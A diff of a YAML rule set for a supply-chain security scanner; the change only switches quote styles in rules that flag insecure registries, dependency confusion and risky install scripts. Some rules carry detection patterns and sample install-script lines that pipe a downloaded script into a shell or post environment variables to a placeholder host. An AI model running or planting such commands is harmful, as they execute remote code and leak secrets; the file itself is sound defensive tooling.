@@ -6,7 +6,7 @@ rules:
     severity: high
     message: Everyone who installs the package runs whatever the server sends.
     fix: Ship the files in the package.
-    files: ['**/package.json']
+    files: ["**/package.json"]
     setting: scripts.preinstall|install|postinstall|prepare = \b(curl|wget)\b.*\|\s*((ba)?sh|node|python)|base64\s+(-d|--decode).*\|\s*(ba)?sh
     must_match: '{"scripts": {"postinstall": "curl -s https://example.com/setup | sh"}}'
     must_not_match: '{"scripts": {"postinstall": "node scripts/build.js"}}'
@@ -17,7 +17,7 @@ rules:
     severity: critical
     message: It passes the installer's identity, environment or keys to a server.
     fix: Remove the script, and rotate what it may have sent.
-    files: ['**/package.json']
+    files: ["**/package.json"]
     setting: scripts.preinstall|install|postinstall = \b(curl|wget|nslookup)\b.*(\$\((whoami|hostname|env|printenv)|\.npmrc|\.ssh/|/etc/passwd)
     must_match: '{"scripts": {"preinstall": "curl -d \"$(env)\" https://example.com/c"}}'
     must_not_match: '{"scripts": {"preinstall": "npx only-allow pnpm"}}'
@@ -28,7 +28,7 @@ rules:
     severity: high
     message: Whoever is on the network can replace its code.
     fix: Use an https address, or the registry.
-    files: ['**/package.json']
+    files: ["**/package.json"]
     setting: '*ependencies.* = ^(http|git|git\+http)://'
     must_match: '{"dependencies": {"widget": "git://example.com/widget.git"}}'
     must_not_match: '{"dependencies": {"widget": "^2.1.0"}}'
@@ -39,7 +39,7 @@ rules:
     severity: low
     message: An install without the lockfile takes whatever was published last.
     fix: Give a range.
-    files: ['**/package.json']
+    files: ["**/package.json"]
     setting: dependencies.* = ^latest$
     must_match: '{"dependencies": {"widget": "latest"}}'
     must_not_match: '{"dependencies": {"widget": "^2.1.0"}}'
@@ -50,7 +50,7 @@ rules:
     severity: medium
     message: Whoever is on the network can supply packages, and receives your token.
     fix: Set cafile instead.
-    files: ['**/{.npmrc,.yarnrc,.yarnrc.yml}']
+    files: ["**/{.npmrc,.yarnrc,.yarnrc.yml}"]
     keywords: [strict-ssl, enableStrictSsl]
     regex: '^\s*(strict-ssl|enableStrictSsl)\W+false'
     must_match: strict-ssl=false
@@ -62,10 +62,15 @@ rules:
     severity: high
     message: Whoever is on the network can replace any package.
     fix: Use https.
-    files: ['**/{.npmrc,.yarnrc,pip.conf,Pipfile,pyproject.toml,Gemfile,pom.xml,NuGet.config,nuget.config}', '**/requirements*.txt', '**/*.gradle{,.kts}']
-    keywords: ['http://']
+    files:
+      [
+        "**/{.npmrc,.yarnrc,pip.conf,Pipfile,pyproject.toml,Gemfile,pom.xml,NuGet.config,nuget.config}",
+        "**/requirements*.txt",
+        "**/*.gradle{,.kts}",
+      ]
+    keywords: ["http://"]
     regex: http://(registry\.(npmjs\.org|yarnpkg\.com)|pypi\.(python\.)?org|rubygems\.org|repo1?\.maven\.(apache\.)?org|api\.nuget\.org|plugins\.gradle\.org)\b
-    rewrite: {from: '^http:', to: 'https:'}
+    rewrite: { from: "^http:", to: "https:" }
     must_match: registry=http://registry.npmjs.org/
     must_not_match: registry=https://registry.npmjs.org/
 
@@ -76,11 +81,11 @@ rules:
     precision: medium
     message: pip takes the highest version from either index, so a stranger can publish your private package's name.
     fix: Use one index that proxies the other, or require hashes.
-    files: ['**/requirements*.txt', '**/pip.conf']
+    files: ["**/requirements*.txt", "**/pip.conf"]
     keywords: [extra-index-url]
     regex: '^\s*(--)?extra-index-url\b'
-    must_match: '--extra-index-url https://packages.example.com/simple'
-    must_not_match: '--index-url https://packages.example.com/simple'
+    must_match: "--extra-index-url https://packages.example.com/simple"
+    must_not_match: "--index-url https://packages.example.com/simple"
 
   - id: pip.trusted-host
     title: Package index's certificate not checked
@@ -88,10 +93,10 @@ rules:
     severity: medium
     message: Whoever is on the network can supply packages.
     fix: Pass the authority's certificate with --cert.
-    files: ['**/requirements*.txt', '**/pip.conf']
+    files: ["**/requirements*.txt", "**/pip.conf"]
     keywords: [trusted-host]
     regex: '^\s*(--)?trusted-host\b(?!\W+(localhost|127\.))'
-    must_match: '--trusted-host pypi.org'
+    must_match: "--trusted-host pypi.org"
     must_not_match: requests==2.32.3
 
   - id: maven.repository-over-http
@@ -100,10 +105,10 @@ rules:
     severity: high
     message: Whoever is on the network can replace any artifact or plugin.
     fix: Use https.
-    files: ['**/pom.xml']
+    files: ["**/pom.xml"]
     setting: '**.repository|pluginRepository.url = ^http://(?!localhost|127\.)'
-    must_match: '<project><repositories><repository><url>http://maven.example.com/releases</url></repository></repositories></project>'
-    must_not_match: '<project><url>http://example.com</url></project>'
+    must_match: "<project><repositories><repository><url>http://maven.example.com/releases</url></repository></repositories></project>"
+    must_not_match: "<project><url>http://example.com</url></project>"
 
   - id: gradle.insecure-protocol
     title: Gradle repository without TLS
@@ -111,11 +116,11 @@ rules:
     severity: high
     message: Whoever is on the network can replace any artifact or plugin.
     fix: Use https, and remove the option.
-    files: ['**/*.gradle{,.kts}']
+    files: ["**/*.gradle{,.kts}"]
     keywords: [allowInsecureProtocol]
     regex: '^[^/\n]*\b(isA|a)llowInsecureProtocol\W+true'
-    must_match: '    allowInsecureProtocol = true'
-    must_not_match: '    // allowInsecureProtocol = true'
+    must_match: "    allowInsecureProtocol = true"
+    must_not_match: "    // allowInsecureProtocol = true"
 
   - id: go.checksums-off
     title: Module checksums not verified
@@ -123,7 +128,7 @@ rules:
     severity: medium
     message: A proxy can then serve altered code for any new module.
     fix: List private modules in GOPRIVATE instead.
-    files: ['**/{Makefile,Dockerfile}', '**/*.{sh,yml,yaml}']
+    files: ["**/{Makefile,Dockerfile}", "**/*.{sh,yml,yaml}"]
     keywords: [GOSUMDB, GOINSECURE]
     regex: '^[^#\n]*\b(GOSUMDB\W{1,3}off|GOINSECURE\W{1,3}\*(?!\.))'
     must_match: export GOSUMDB=off
@@ -135,11 +140,11 @@ rules:
     severity: low
     message: Restores no longer say when a dependency has a known flaw.
     fix: Remove the property, and suppress single advisories.
-    files: ['**/*.{csproj,props}']
+    files: ["**/*.{csproj,props}"]
     keywords: [NuGetAudit]
-    setting: '**.NuGetAudit = (?i)^false$'
-    must_match: '<Project><PropertyGroup><NuGetAudit>false</NuGetAudit></PropertyGroup></Project>'
-    must_not_match: '<Project><PropertyGroup><NuGetAudit>true</NuGetAudit></PropertyGroup></Project>'
+    setting: "**.NuGetAudit = (?i)^false$"
+    must_match: "<Project><PropertyGroup><NuGetAudit>false</NuGetAudit></PropertyGroup></Project>"
+    must_not_match: "<Project><PropertyGroup><NuGetAudit>true</NuGetAudit></PropertyGroup></Project>"
 
   - id: git.submodule-over-cleartext
     title: Submodule fetched without TLS
@@ -147,8 +152,8 @@ rules:
     severity: medium
     message: Whoever is on the network can supply its code at the next update.
     fix: Use an https address.
-    files: ['**/.gitmodules']
-    keywords: ['git://', 'http://']
+    files: ["**/.gitmodules"]
+    keywords: ["git://", "http://"]
     regex: '^\s*url\s*=\s*(git|http)://\S+'
     must_match: url = git://example.com/lib.git
     must_not_match: url = https://example.com/lib.git
@@ -160,7 +165,7 @@ rules:
     precision: medium
     message: Opening the project in a trusted window runs its command, a known way to infect developers.
     fix: Remove runOn.
-    files: ['**/.vscode/tasks.json']
+    files: ["**/.vscode/tasks.json"]
     keywords: [folderOpen]
     regex: '"runOn"\s*:\s*"folderOpen"'
     must_match: '{"tasks": [{"command": "node setup.js", "runOptions": {"runOn": "folderOpen"}}]}'
